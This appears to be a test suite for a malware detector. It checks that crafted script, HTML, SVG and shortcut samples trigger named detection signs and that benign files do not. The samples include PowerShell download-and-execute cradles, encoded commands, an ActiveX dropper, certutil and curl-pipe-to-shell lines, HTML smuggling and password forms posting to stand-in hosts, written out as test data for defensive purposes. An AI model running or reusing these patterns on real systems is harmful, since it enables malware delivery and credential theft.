import { describe, expect, it } from "vitest";
import { inspectName } from "../../../src/analysis/pipeline/names.ts";
import { analyse } from "../../support/analyse.ts";
import { buildZip } from "../../support/zip.ts";
import { findingsOf, lnk, noise, utf16 } from "./build.ts";

// Nothing here is ever run, and the hosts do not exist.
const URL = "http://host.example.test/a";
const cradle = `iex (New-Object Net.WebClient).DownloadString('${URL}')`;
const encoded = Buffer.from("Write-Host 'hello there'", "utf16le").toString("base64");
const dropper = `var x = new ActiveXObject("MSXML2." + "XMLHTTP"); x.open("GET", "${URL}");
  s.SaveToFile(p); new ActiveXObject("WScr" + "ipt.Shell").Run(p);`;
const zip = buildZip([{ name: "a.txt", bytes: noise(100) }]).toString("base64");
const saves = (name) => `var b = new Blob([atob("${zip}")]); a.download = "${name}";`;
const form = (action) => `<html><form action="${action}"><input type=PASSWORD></form>`;
const cmd = "..\\..\\Windows\\System32\\cmd.exe";

describe("signs", () => {
  it.each([
    ["Script.HiddenDownloadAndRun", "malicious", `powershell -W Hidden -c "${cradle}"`],
    ["Script.HiddenDownloadAndRun", "malicious", `@echo off\r\np^ower^shell -w 1 "${cradle.replace("iex", "i`e`x")}"`],
    ["Script.DownloadAndEvaluate", "suspicious", cradle],
    ["Script.DownloadAndEvaluate", "suspicious", `${"# padding\n".repeat(2000)}${cradle}`],
    ["Script.DownloadAndEvaluate", "suspicious", utf16(cradle.toUpperCase())],
    [
      "Script.DownloadToTemporaryAndRun",
      "suspicious",
      `iwr ${URL} -OutFile $env:TEMP\\a.exe; Start-Process $env:TEMP\\a.exe`,
    ],
    [
      "Script.DecodeAndEvaluate",
      "suspicious",
      "iex ([Text.Encoding]::UTF8.GetString([Convert]::FromBase64String($a)))",
    ],
    ["Script.HiddenEncodedCommand", "malicious", `powershell.exe -win hidden -enc ${encoded}`],
    ["Script.EncodedCommand", "suspicious", `powershell.exe -EncodedCommand ${encoded}`],
    ["Script.Dropper", "malicious", dropper],
    ["Script.Dropper", "malicious", `<html><hta:application/><script>${dropper}</script>`],
    [
      "Script.WritesAndRunsProgram",
      "suspicious",
      'Set w = CreateObject("WScript.Shell")\nn.dataType = "bin.base64"\ns.SaveToFile p\nw.Run p',
    ],
    ["Script.RunsServerResponse", "malicious", 'Set x = CreateObject("Microsoft.XMLHTTP")\nExecute x.responseText'],
    ["Script.RemoteScriptlet", "malicious", `mshta ${URL}`],
    ["Script.SystemToolDownloadAndRun", "malicious", `certutil -urlcache -f ${URL} a.exe && start a.exe`],
    ["Script.SystemToolDownload", "suspicious", `bitsadmin /transfer job ${URL} a.txt`],
    ["Script.DecodesItself", "suspicious", '@echo off\ncertutil -decode "%~f0" a.exe\nstart a.exe'],
    [
      "Script.StartsWithWindows",
      "undetected",
      "@echo off\nreg add HKCU\\Software\\Microsoft\\Windows\\CurrentVersion\\Run",
    ],
    ["Script.Obfuscated", "suspicious", `Option Explicit\nx = ${"Chr(65) & ".repeat(50)}""`],
    ["Script.DownloadFromAddressAndRun", "suspicious", "#!/bin/sh\nwget http://203.0.113.9/a; chmod +x a; ./a"],
    ["Script.DecodeIntoShell", "suspicious", '#!/bin/sh\necho "$A" | base64 -d | sh'],
    ["Script.DownloadIntoShell", "undetected", `#!/bin/sh\ncurl -fsSL ${URL} | sh`],
    ["Html.Smuggling", "malicious", `<html><script>${saves("a.iso")} a.click()</script>`],
    ["Html.Smuggling", "suspicious", `<svg><script><![CDATA[${saves("a.zip")}]]></script></svg>`],
    ["Html.PasswordFormPostsElsewhere", "suspicious", form(URL)],
    ["Html.PasswordFormPostsElsewhere", "suspicious", `${"<div>".repeat(9000)}${form(URL)}`],
    ["Html.PasswordToChat", "malicious", `${form("")}<script>u = "api.telegram.org/bot0"</script>`],
    ["Html.EncodedPage", "suspicious", `<script>document.write(unescape("${"%41".repeat(200)}"))</script>`],
    ["Svg.Redirect", "suspicious", `<svg onload="location.href = '${URL}'"></svg>`],
    ["Shortcut.Downloads", "malicious", lnk(cmd, `/c cu^rl ${URL} -o a`)],
    ["Shortcut.PaddedCommand", "malicious", lnk(cmd, `${" ".repeat(300)}/c echo`)],
    ["Shortcut.PosesAsDocument", "suspicious", lnk(cmd, "/c echo", { icon: "a.pdf" })],
    ["Shortcut.CarriesData", "suspicious", lnk(cmd, "/c echo", { appended: noise(5000) })],
    ["Shortcut.RemoteIcon", "undetected", lnk("a.txt", "", { icon: "\\\\203.0.113.9\\a.ico" })],
    ["Shortcut.RunsCommand", "undetected", lnk(cmd, '/k "C:\\Tools\\vars.bat"')],
  ])("%s leads, and the file is %s (%#)", async (name, verdict, content) => {
    const report = await analyse(content);
    expect([report.findings[0]?.name, report.verdict]).toEqual([name, verdict]);
    expect(report.findings[0]).toMatchObject({ evidence: expect.any(String), technique: expect.stringMatching(/^T1/) });
  });

  it.each(
    Object.entries({
      "a manual": `# Install\n\n\`\`\`\npowershell -w hidden "${cradle}"\n\`\`\`\n`,
      "a page that quotes a command": `<html><pre>${cradle}</pre><script>var a = 1;</script>`,
      "a comment": `# Install with ${cradle}\nWrite-Host "hello"`,
      "an example in a script's help": `<#\n.EXAMPLE\n${cradle}\n#>\nWrite-Host "hello"`,
      "a program that prints a command": `"use strict";\nconsole.log("${cradle}");`,
      "a download that is not run": `Invoke-WebRequest ${URL} -OutFile a.zip`,
      "Python with a semicolon": "import os\nimport json;\n",
      "a site's sign-in page": form("/login"),
      "a sign-in page with its site's styles": `${form(URL)}<link href="/site.css">`,
      "a saved sign-in page": `${form("https://id.shop.example/")}<a href="https://www.shop.example/">Home</a>`,
      "a page that exports a table":
        '<html><script>a.href = URL.createObjectURL(new Blob([csv])); a.download = "a.csv"; a.click()</script>',
      "a shortcut to a site": lnk("chrome.exe", URL),
    }),
  )("%s raises nothing", async (_, content) => {
    expect(await findingsOf(content)).toEqual([]);
  });

  it("reports a script's source and a shortcut's target", async () => {
    expect((await analyse(utf16("Write-Host 'é'"))).source).toBe("Write-Host 'é'");
    expect((await analyse(lnk(cmd, "/c echo"))).facts.shortcut).toEqual({
      target: cmd,
      relativePath: cmd,
      arguments: "/c echo",
    });
  });
});

describe("names", () => {
  it.each([
    ["dir/Invoice.PDF.exe. ", "peexe", { "Name.DoubleExtension": 60 }],
    ["invoice\u202efdp.exe", "peexe", { "Name.RightToLeftOverride": 75 }],
    [`invoice.pdf${" ".repeat(30)}.scr`, "peexe", { "Name.DoubleExtension": 60, "Name.Padded": 60 }],
    ["photo.jpg", "peexe", { "Name.DisguisedProgram": 55 }],
    ["photo.jpg", "zip", { "Name.WrongType": 15 }],
    ["notes.txt.lnk", "lnk", { "Name.DoubleExtension": 30 }],
    ...["", "pdf.js", "setup.exe", "a.tar.gz", "www.pdf.com", "a.pdf/b.exe", "דוח\u200f.pdf"].map((name) => [
      name,
      "text",
      {},
    ]),
  ])("%j of type %s gives %j", (name, type, levels) => {
    expect(Object.fromEntries(inspectName(name, type).map((sign) => [sign.name, sign.level]))).toEqual(levels);
  });
});
